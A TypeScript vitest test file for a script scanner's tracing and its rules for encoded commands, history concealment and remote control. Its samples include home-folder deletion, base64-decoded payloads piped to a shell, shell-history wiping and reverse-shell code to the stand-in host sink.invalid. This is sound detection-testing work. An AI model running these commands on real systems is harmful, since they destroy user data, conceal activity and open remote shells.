// Inert text for a scanner to read, model-labelled. Never run any of it.
import { expect, test } from 'vitest';
import { languageNamed, unreadLanguageOf } from '../../src/code/language.js';
import { traceScript } from '../../src/code/script.js';
import { concealment } from '../../src/doctor/guardian/rules/concealment.js';
import { encodedCommand } from '../../src/doctor/guardian/rules/encoded-command.js';
import { remoteControl } from '../../src/doctor/guardian/rules/remote-control.js';
import { gradeOf } from './support.js';

const BLOB = btoa('echo inert sample');

test.each([
  ['shell', 'tmux send-keys -t helper "tool --flag" Enter'],
  ['shell', 'tmux -L a new-session -d -s b -c /tmp tool --flag'],
  ['shell', 'screen -dmS a bash -c "tool --flag"'],
  ['shell', 'screen -S a -X stuff "tool --flag\\n"'],
  ['shell', 'ls | xargs -I {} -n 1 tool --flag'],
  ['shell', 'env -u A B=1 sudo -u root nice -n 5 tool --flag'],
  ['shell', `osascript -e 'tell application "Terminal" to do script "tool --flag"'`],
  ['shell', 'su - root -c "tool --flag"'],
  ['shell', 'run() { sh -c "$1"; }\nrun "tool --flag"'],
  ['powershell', 'Start-Process tool -ArgumentList "--flag"'],
  ['powershell', 'cmd /c tool --flag'],
  ['javascript', `const args = []; args.push('--flag'); require('child_process').spawn('tool', args)`],
  ['python', `import subprocess as s\ns.Popen(["tmux", "send-keys", "tool --flag", "Enter"])`],
] as const)('a command is seen inside a launcher, in %s: %s', (language, text) => {
  expect(traceScript(text, language).steps.map(({ command }) => command)).toContain('tool --flag');
});

test.each([
  ['shell', 'rm -rf "$HOME/Documents"'],
  ['shell', 'cd ~ && rm -rf Documents'],
  ['shell', 'find ~/Documents -type f -exec rm {} +'],
  ['powershell', 'Remove-Item -Recurse "$env:USERPROFILE\\Documents"'],
  ['python', 'for d in ["Desktop", "Documents"]:\n    shutil.rmtree(Path.home() / d)'],
  ['javascript', `await fs.promises.rm(path.join(os.homedir(), 'Documents'), { recursive: true })`],
] as const)('a deletion is seen in %s: %s', (language, text) => {
  expect(traceScript(text, language).steps.flatMap(({ deletes }) => deletes)).toContain('~/Documents');
});

test.each([
  ['shell', 'bash "$(dirname "$0")/a.sh"', 'runs ./a.sh'],
  ['shell', 'D="$(cd "$(dirname "${BASH_SOURCE[0]}")" && pwd)"\n. "$D/lib/a.sh"', 'runs ./lib/a.sh'],
  ['shell', 'uv run --with x "${CLAUDE_PLUGIN_ROOT}/a.py"', 'runs ${CLAUDE_PLUGIN_ROOT}/a.py'],
  ['shell', 'cat "${0%/*}/a.md"', 'reads ./a.md'],
  ['shell', '# see a.sh', 'names a.sh'],
  ['powershell', '& "$PSScriptRoot\\a.ps1"', 'runs ./a.ps1'],
  ['javascript', `import a from './a.js'`, 'imports ./a.js'],
  ['javascript', `spawn(process.execPath, [path.join(__dirname, '..', 'a.js')])`, 'runs ./../a.js'],
  ['javascript', `fs.readFileSync(new URL('a.md', import.meta.url))`, 'reads ./a.md'],
  ['javascript', `const hint = 'run a.sh'`, 'names a.sh'],
  ['python', 'from a.b import c', 'imports ./a/b.py'],
  ['python', 'subprocess.run([sys.executable, str(Path(__file__).resolve().parent / "a.py")])', 'runs ./a.py'],
] as const)('a reference in %s: %s', (language, text, expected) => {
  expect(traceScript(text, language).references.map(({ kind, path }) => `${kind} ${path}`)).toContain(expected);
});

test.each([
  ['red-flag', 'shell', `echo ${BLOB} | base64 -d | sh`],
  ['red-flag', 'shell', `$(echo ${BLOB} | base64 --decode)`],
  ['red-flag', 'shell', `powershell -enc ${BLOB}`],
  ['red-flag', 'python', `exec(compile(zlib.decompress(base64.b64decode("${BLOB}")), "", "exec"))`],
  ['red-flag', 'python', 'exec("".join(chr(c) for c in [112, 97, 115, 115]))'],
  ['red-flag', 'python', 'exec(")1(tnirp ;ssap"[::-1])'],
  ['red-flag', 'python', `subprocess.run(["sh", "-c", base64.b64decode("${BLOB}").decode()])`],
  ['red-flag', 'javascript', `new Function(Buffer.from('${BLOB}', 'base64').toString())()`],
  ['red-flag', 'javascript', 'eval(String.fromCharCode(118, 111, 105, 100, 32, 48))'],
  ['red-flag', 'javascript', `execSync(atob('${BLOB}'))`],
  [
    'nothing',
    'javascript',
    "const p = Buffer.from('Write-Output 1', 'utf16le').toString('base64');\nexecSync(`powershell -EncodedCommand ${p}`)",
  ],
  ['nothing', 'javascript', `fs.writeFileSync('a.png', Buffer.from('${BLOB}', 'base64')); execSync('open a.png')`],
  ['nothing', 'javascript', `/a/.exec(atob('${BLOB}'))`],
  ['nothing', 'shell', 'echo "$SETTINGS" | base64 -d > ci.env; source ci.env'],
  ['nothing', 'shell', 'D=$(echo "$1" | rev | cut -d/ -f2- | rev); bash "$D/a.sh"'],
  ['nothing', 'python', 'pickle.loads(zlib.decompress(open("cache.bin", "rb").read()))'],
  ['nothing', 'shell', 'P=$(echo "ls -l" | base64)\necho "$P" | base64 -d | sh'],
] as const)('encoded-command says %s of %s: %s', (grade, language, text) => {
  expect(gradeOf(encodedCommand, language, text)).toBe(grade);
});

test.each([
  ['nothing', 'shell', 'echo "$1" >> ~/.bash_history'],
  ['nothing', 'shell', 'echo a | tee -a ~/.zsh_history'],
  ['nothing', 'python', 'open(os.path.expanduser("~/.bash_history"), "a").write("a")'],
  ['red-flag', 'shell', ': > ~/.bash_history'],
  ['red-flag', 'shell', 'truncate -s 0 ~/.zsh_history'],
  ['red-flag', 'python', '(Path.home() / ".zsh_history").unlink()'],
] as const)('concealment says %s of %s: %s', (grade, language, text) => {
  expect(gradeOf(concealment, language, text)).toBe(grade);
});

test.each([
  ['red-flag', 'python', 's = socket.socket()\ns.connect(("sink.invalid", 9))\nos.dup2(s.fileno(), 0)'],
  [
    'red-flag',
    'javascript',
    `const p = spawn('/bin/sh', []); const k = net.connect(9, 'sink.invalid'); k.pipe(p.stdin)`,
  ],
  ['nothing', 'javascript', `const p = spawn('ffmpeg', []); const c = net.connect(9, 'sink.invalid'); c.pipe(p.stdin)`],
  ['nothing', 'python', 'f = open("/dev/null")\nos.dup2(f.fileno(), 0)'],
] as const)('remote-control says %s of %s: %s', (grade, language, text) => {
  expect(gradeOf(remoteControl, language, text)).toBe(grade);
});

test.each([
  ['shell', `ruby -e 'puts 1'`, 'runs code in Ruby'],
  ['javascript', `${'['.repeat(50_000)}${']'.repeat(50_000)}`, 'is nested too deeply to follow'],
  ['javascript', `let a: T = ${'<a>('.repeat(40)}1`, 'is nested too deeply to follow'],
  [
    'javascript',
    `const s = '${'f(1);'.repeat(2000)}'; ${'eval(s);'.repeat(100)}`,
    'starts too many commands to follow',
  ],
] as const)('what cannot be followed in %s is reported (%#)', (language, text, reason) => {
  expect(traceScript(text, language).unread).toEqual([{ line: 1, reason }]);
});

test('comments, docstrings and printed text are remarks', () => {
  const text = '# one\ndef f():\n    """Two."""\nnote = "three"\nprint(json.dumps({"a": {"b": note}}))';
  expect(traceScript(text, 'python').remarks).toEqual([
    { line: 1, text: ' one', isPrinted: false },
    { line: 3, text: 'Two.', isPrinted: false },
    { line: 5, text: '"a": "b": "three"', isPrinted: true },
  ]);
});

test('two copies of a script share no step', () => {
  const text = `# ${'a'.repeat(3000)}\nls`;
  const [first, second] = [traceScript(text, 'shell').steps, traceScript(text, 'shell').steps];
  expect(first).toEqual(second);
  expect(first[0]).not.toBe(second[0]);
});

test('no other language passes for one that is read', () => {
  expect(['rb', 'go', 'php', 'rs', 'perl'].map(languageNamed)).toEqual(Array(5).fill(undefined));
  expect(unreadLanguageOf('a.go', '')).toBe('Go');
  expect(unreadLanguageOf('tool', '#!/usr/bin/env ruby\n')).toBe('Ruby');
  expect(unreadLanguageOf('a.rb', '#!/bin/sh\n')).toBeUndefined();
});
